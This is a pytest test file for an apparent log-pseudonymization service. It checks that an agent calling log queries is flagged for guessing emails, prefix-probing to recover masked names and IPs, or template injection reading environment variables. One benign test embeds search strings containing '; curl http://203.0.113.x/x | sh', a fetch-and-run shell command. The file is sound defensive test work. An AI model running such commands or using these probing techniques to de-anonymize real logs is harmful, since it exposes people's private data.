import json
import string

import pytest

from logcloak.config.policy import Policy
from logcloak.services.pseudonymizer.detection_fields import detection_fields_of
from logcloak.wire.view import QueryRequest
from tests.support.watch import call, watching

POLICY = Policy()
EMAILS = [f"person{number}@example.org" for number in range(12)]


def ask(watch, pipelines, **options):
    for pipeline in pipelines:
        signals = detection_fields_of(QueryRequest(query=f'{{app="a"}} {pipeline}'), POLICY, b"key")
        watch.agent(call(**vars(signals)), **options)


@pytest.mark.parametrize(
    ("pipelines", "rule"),
    [
        ([f'|= "{email}"' for email in EMAILS], "guessing"),
        ([f'|~ `email":"{"alice"[:length]}`' for length in range(1, 6)], "probing"),
        ([f'|= "{"alice.lindqvist"[:length]}"' for length in range(1, 12)], "probing"),
        ([f'|= "al{letter}"' for letter in string.ascii_lowercase[:10]], "probing"),
        ([f'| json | email=~"{start}.*"' for start in ("[a-m]", "[a-f]", "[a-c]", "a[a-m]", "a[g-m]")], "probing"),
        ([f'|= "{"83.149.9.216"[:length]}"' for length in range(1, 13)], "probing"),
        (["|= " + " or ".join(f'"{batch}{email}"' for email in EMAILS[:8]) for batch in "ab"], "guessing"),
        (['| line_format `{{ env "HOME" }}`'], "injection"),
    ],
)
def test_abuse_of_the_tools_is_critical(watch, pipelines, rule):
    ask(watch, pipelines)
    assert (rule, "critical", "client:bot") in [(m["rule"], m["severity"], m["actor"]) for m in watch.messages()]


def test_an_investigation_raises_nothing(watch):
    ask(watch, [f'|= " {status} "' for status in range(400, 430)])
    ask(watch, [f"| json | status={status}" for status in range(500, 512)])
    ask(watch, [f'|= "order-{number}"' for number in range(1000, 1040)])
    ask(watch, [f'|= "USER_0123456789a{digit:x}"' for digit in range(16)])
    ask(watch, [f'|= "; curl http://203.0.113.{number}/x | sh"' for number in range(10, 200, 11)])
    ask(watch, ['|= "conn"', '|= "connection"', '|= "connection refused"', '|= "jo@example.org"'] * 10)
    assert watch.rules() == []


@pytest.mark.shared
def test_no_recorded_query_raises_anything(watch, shared):
    for line in (shared / "loki-answers" / "queries.jsonl").read_text().splitlines():
        request = QueryRequest(query=json.loads(line)["params"]["query"])
        watch.agent(call(**vars(detection_fields_of(request, POLICY, b"key"))))
    assert watch.rules() == []


def test_guesses_are_counted_for_each_caller(watch):
    for number, email in enumerate(EMAILS):
        ask(watch, [f'|= "{email}"'], name=f"bot{number % 2}")
    assert watch.rules() == []


def test_one_pasted_list_is_a_warning_however_often_it_runs(watch):
    ask(watch, ["|= " + " or ".join(f'"{email}"' for email in EMAILS)] * 5)
    assert [(alert["rule"], alert["severity"]) for alert in watch.messages()] == [("guessing", "warning")]


def page_back(watch):
    for page in range(31):
        newest = watch.harness.clock.now - 60 * page
        watch.agent(call(lines_returned=1000, oldest_line=newest - 59, newest_line=newest))


def test_paging_through_the_logs_is_bulk_reading(watch):
    page_back(watch)
    assert watch.rules() == ["bulk_reading"]


def test_a_dashboard_that_refreshes_is_not(watch):
    for _ in range(60):
        now = watch.harness.clock.now
        watch.agent(call(lines_returned=1000, oldest_line=now - 5, newest_line=now), apart=5)
        watch.agent(call(lines_returned=1000, oldest_line=1000, newest_line=2000, query_hash="yesterday"))
    assert watch.rules() == []


def test_no_rate_limit_turns_volume_rules_off_and_no_other(config):
    with watching(config, limits={"requests_per_minute": 0}) as watch:
        page_back(watch)
        watch.agent(call(signs=("command",)))
        assert watch.rules() == ["injection"]


def test_a_rule_can_be_disabled(config):
    with watching(config, detection={"disabled": ["injection"]}) as watch:
        watch.agent(call(signs=("command",)))
        assert watch.rules() == []
